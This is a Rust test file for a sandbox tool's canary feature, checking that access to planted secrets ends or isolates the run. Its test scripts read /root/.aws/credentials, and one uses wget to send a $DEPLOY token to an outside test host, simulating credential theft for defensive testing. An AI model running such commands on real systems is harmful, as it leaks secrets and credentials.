//! What follows the touch of a canary. The drill has more of those that are only recorded.

use casemate_tests::{Server, User, eventually};

#[test]
fn a_file_isolates_a_token_terminates_and_each_run_has_its_own() {
    let user = User::new();
    let server = Server::http("hello\n");
    let canaries = "[[canaries]]\nenv = 'DEPLOY'\ntext = 'dk_{token}'\nresponse = 'terminate'
        [[canaries]]\nfile = '/root/.aws/credentials'\nresponse = 'isolate'";
    user.file("p.toml", server.policy() + canaries);
    let script = "ls /root/.aws; wget -qO- http://allowed.test/$DEPLOY; sleep 9999";
    let run = user.sh(&["--policy", "p.toml"], script);
    assert!("credentials\n".starts_with(&run.text(137)));
    assert_eq!(server.connections(), 0);
    user.assert_ended("terminated");
    user.assert_claim(&[]);
    let planted = user.events("canary.plant");
    let report = user.report();
    assert!(planted[1]["seq"].as_u64() < user.events("jail.start")[0]["seq"].as_u64());
    assert!(
        report["findings_count"] == 1 && report["findings"][0]["seen_in"] == "head",
        "{report}"
    );
    assert_eq!(user.events("run.contain")[0]["by"], planted[0]["rule"]);

    let running = user
        .start(&["--name", "box", "--policy", "p.toml"], "cat /root/.aws/credentials; sleep 9999");
    eventually(|| {
        String::from_utf8_lossy(&user.casemate(&["events", "box"]).stdout).contains("isolate")
    });
    user.exec(&[], "true").assert_failed("is isolated");
    assert_ne!(user.events("canary.plant")[0]["token"], planted[0]["token"]);
    user.casemate(&["stop", "box"]).text(0);
    assert!(running.finish().stderr.contains("touched canary 1"));
    user.assert_ended("stopped");
    assert!(!user.path("home/names/box/canaries").exists());

    let clash = user.sh(&["--policy", "p.toml", "--share", ".:/root"], "true");
    clash.assert_failed("the canary's place belongs to the share /root");
}
